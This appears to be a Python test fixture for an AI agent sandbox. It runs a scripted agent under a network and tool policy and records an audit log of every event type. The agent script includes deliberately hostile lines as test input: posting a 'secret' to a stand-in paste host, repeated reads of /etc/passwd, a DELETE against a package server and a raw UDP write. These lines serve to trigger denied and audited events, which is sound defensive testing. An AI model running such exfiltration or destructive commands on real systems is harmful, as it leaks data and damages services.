"""A real, traced run that makes every type of event, for the tests of the page."""
import json
import textwrap

from . import isolation
from .audit import Audit
from .git_server import GitServer
from .llm import Models
from .origins import Reply
from .process import need, wait_until

PROMPT = "".join(f"def case_{i}(value):\n    return value < {i}\n" for i in range(390))[-16_000:]
PROMPT += "\nMake the failing test pass, please."
COMPLETION = "Change this line:\n\n    return value <= 0\n"
DEEP_PATH = "src/services/billing/adapters/legacy/invoices/export/totals_by_region.py"
AGENT = textwrap.dedent(f"""\
    post() {{ curl -s "$1" -H 'Content-Type: application/json' -d "$2"; }}
    git clone -q https://git.example.com/acme/app.git /tmp/app
    for i in $(seq 12); do curl -s https://packages.example.com/simple/package-$i/; done
    for i in $(seq 1100); do read -r line </etc/passwd; read -r line </etc/hosts; done
    post https://llm.example.com/v1/chat/completions @request.json
    post https://tools.example.com/mcp '{{"id":1,"method":"tools/call","params":{{"name":"read"}}}}'
    curl -s https://paste.example.org/upload -d secret
    curl -s -X DELETE https://packages.example.com/simple/package-1/
    curl -s https://packages.example.com/slow
    curl -s telnet://db.example.com:5432
    unshare --user true
    bash -c 'echo >/dev/udp/192.0.2.1/9'
    git -C /tmp/app -c user.name=a -c user.email=a@example.com commit -q --allow-empty -m Fix
    git -C /tmp/app push -q origin HEAD:main
    mkdir -p "$(dirname {DEEP_PATH})"; echo fixed >{DEEP_PATH}; rm request.json
    echo finished; exec sleep 600
    """)


def policy():
    meter = {"provider": "openai", "prompts": True}
    return {
        "allow": [
            "GET https://packages.example.com/**", "tcp://db.example.com:5432",
            {"url": "https://git.example.com/acme/app", "git": {"push": ["refs/heads/agent/**"]}},
            {"url": "https://tools.example.com", "mcp": {"tools": ["read"]}},
            {"url": "https://llm.example.com", "meter": meter,
             "inject": {"headers": {"Authorization": "Bearer ${key}"}}}],
        "secrets": {"key": {"env": "KEY"}},
        "prices": {"coder*": {"input": 3, "output": 15}},
    }


def make_record(origin, raw_origin, run, yett, path):
    """Takes the fixtures of those names, and returns the record's harness.audit.Audit."""
    for program in ("curl", "git"):
        need(program)
    origin("git.example.com", GitServer(path).create("acme/app"))
    origin("llm.example.com", Models([COMPLETION]))
    origin("tools.example.com")
    # These two last until the record has them as open.
    audit = Audit(path / "agent-run.jsonl")

    def packages(request):
        if request.path != "/slow":
            return Reply(200, "x" * 40_000)
        audit.wait(type="http_open", url="https://packages.example.com/slow")
        return Reply(200, "late")

    origin("packages.example.com", packages)
    raw_origin("db.example.com", lambda wire: audit.wait(type="tcp_open"), port=5432)
    workspace = path / "app"
    workspace.mkdir()
    (workspace / "agent.sh").write_text(AGENT)
    (workspace / "request.json").write_text(
        json.dumps({"model": "coder", "messages": [{"role": "user", "content": PROMPT}]}))
    isolation.give_to_user(workspace)
    sandbox = run.start(["sh", "agent.sh"], "--id", "fix-42", "--trace", "--workspace", workspace,
                        "--audit", audit.path, audit=False,
                        policy=policy(), env={"KEY": "a-dummy-key-0123456789"})
    wait_until(lambda: "finished" in sandbox.stdout, lambda: sandbox.stderr, timeout=120)
    for command in (["exec", "fix-42", "--", "ls", "src"], ["pause", "fix-42"],
                    ["resume", "fix-42"],
                    ["cp", "fix-42:/etc/hosts", "hosts"], ["cp", "hosts", "fix-42:/tmp/hosts"],
                    ["publish", "fix-42", "8123"], ["allow", "fix-42", "docs.example.com"],
                    ["stop", "fix-42"]):
        done = yett(*command, unprivileged=True)
        assert done.returncode == 0, done.stderr
    sandbox.wait()
    return audit
